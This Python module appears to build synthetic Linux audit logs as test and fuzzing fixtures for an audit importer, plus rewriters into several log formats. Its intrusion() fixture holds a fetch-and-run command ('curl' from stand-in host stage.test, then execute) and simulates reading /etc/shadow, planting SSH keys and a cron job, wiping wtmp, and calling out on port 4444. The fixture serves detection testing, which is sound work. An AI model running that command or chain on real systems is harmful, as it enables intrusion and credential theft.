"""Audit logs for the tests and the fuzzer, and the forms in which people save one."""

import re
import time

from audit_logs import AT_FDCWD, Log, address, execve, item

from c2sr.importers.audit.machines import numbers
from c2sr.syscalls.table import SYSCALLS

_RECORD = re.compile(rb"type=(\w+) msg=audit\((\d+)\.(\d+):(\d+)\): (.*)")


def intrusion(**options):
    """Through a web server, a program is fetched and run, which settles in. tests/logs/ausearch.txt is of this."""
    log, loader = Log(**options), item("/lib64/ld-linux-x86-64.so.2")
    server = {"pid": 800, "exe": "/usr/sbin/php-fpm", "uid": 33}
    log.call("accept", [7], address("198.51.100.7", 50122), result=5, **server)
    log.call("clone", [0x1200011], result=900, **server)
    script = "curl -so '/tmp/a b' http://stage.test/x; '/tmp/a b'"
    log.run("/bin/sh", "-c", script, pid=900, parent=800, uid=33, exe="/usr/bin/dash")
    log.run("curl", "-so", "/tmp/a b", "http://stage.test/x", pid=901, parent=900, uid=33)
    curl = {"pid": 901, "parent": 900, "exe": "/usr/bin/curl", "uid": 33}
    log.call("socket", [2, 1, 6], result=5, **curl)
    log.call("connect", [5, 1, 16], address("192.0.2.9", 80), result=-115, **curl)
    made = item("/tmp/", "PARENT"), item("/tmp/a b", "CREATE", 50)
    log.call("openat", [AT_FDCWD, 1, 0o1101, 0o755], *made, result=6, **curl)
    log.call("exit_group", [0], result=None, **curl)
    log.run("/tmp/a b", pid=903, parent=900, uid=33)
    own = {"pid": 903, "parent": 900, "exe": "/tmp/a b (deleted)", "folder": "/tmp"}
    log.call("unlink", [1], item("/tmp", "PARENT"), item("a b", "DELETE", 50), **own)
    log.call("openat", [AT_FDCWD, 1, 0], item("/etc/shadow", inode=60), result=3, **own)
    keys = item("/root/.ssh/", "PARENT"), item("/root/.ssh/authorized_keys", inode=61)
    log.call("openat", [AT_FDCWD, 1, 0o2101, 0o600], *keys, result=3, **own)
    log.call("open", [1, 0o100, 0o600], item("/tmp", "PARENT"), item("job", "CREATE", 62), result=3, **own)
    folders = item("/etc/cron.d/", "PARENT"), item("/tmp", "PARENT")
    names = item("job", "DELETE", 62), item("/etc/cron.d/job", "DELETE", 9), item("/etc/cron.d/job", "CREATE", 62)
    log.call("rename", [1, 2], *folders, *names, **own)
    log.call("truncate", [1, 0], item("/var/log/wtmp", inode=63), **own)
    log.call("connect", [3, 1, 16], address("203.0.113.5", 4444), **own)
    log.call(
        "execveat", [4, 1, 1, 1], execve("kworker"), item(None), loader, pid=904, parent=903, exe="/memfd:k (deleted)"
    )
    log.event('ANOM_ABEND auid=0 uid=0 gid=0 ses=1 pid=904 comm="4" exe="/memfd:k" sig=11 res=1')
    log.event('USER_CMD pid=950 uid=0 auid=0 ses=6 msg=\'cwd="/root" cmd=6964 exe="/usr/bin/sudo" res=success\'')
    return log


def every_call():
    """Each with records that no kernel would give it, and with descriptors that are known."""
    log = Log()
    records = execve("x"), address("192.0.2.1", 53), "FD_PAIR fd0=3 fd1=4", "MMAP fd=3 flags=0x1", "OPENAT2 oflag=0101"
    log.call("close", [9])
    for number, call in enumerate(call for call in SYSCALLS if call.arguments):
        if number % 8 == 0:
            log.call("open", [1, 0o102], item("/a", "CREATE"), result=3)
        names = [item("b", "DELETE"), item("c", "CREATE")] * ("path" in call.positions)
        log.call(call.number, [3, 3, 3, 3], *records[number % 2 :: 2], *names, result=3 * (number % 3 == 0))
    return log


def _rewritten(template):
    types = {name.encode(): number for number, name in numbers("types").items()}

    def line(found):
        kind, seconds, fraction, serial, body = (group.decode("latin-1") for group in found.groups())
        values = {"kind": kind, "number": types[found[1]], "stamp": f"{seconds}.{fraction}:{serial}", "body": body}
        values |= {"fraction": fraction, "escaped": body.replace("\x1d", "#035")}
        return time.strftime(template, time.gmtime(int(seconds))).format(**values).encode("latin-1")

    return lambda text: _RECORD.sub(line, text)


FORMS = {
    "node": _rewritten("node=web1 type={kind} msg=audit({stamp}): {body}"),
    "syslog": _rewritten("%b %e %T web1 audisp-syslog[612]: type={kind} msg=audit({stamp}): {escaped}"),
    "rfc 5424": _rewritten("<14>1 %FT%TZ relay audispd - - - node=web1 type={kind} msg=audit({stamp}): {body}"),
    "kernel log": _rewritten("%b %e %T web1 kernel: [ 12.500000] audit: type={number} audit({stamp}): {body}"),
    "dmesg": _rewritten("[   12.500000] audit: type={number} audit({stamp}): {body}"),
    "old auditd": _rewritten("type=UNKNOWN[{number}] msg=audit({stamp}): {body}"),
    "grep": _rewritten("audit.log.1:type={kind} msg=audit({stamp}): {body}"),
    "journal": _rewritten("%FT%T.{fraction}000+0000 web1 audit[9]: {kind} {body}"),
    "short journal": _rewritten("%b %d %T.{fraction}000 web1 audit[9]: {kind} {body}"),
}
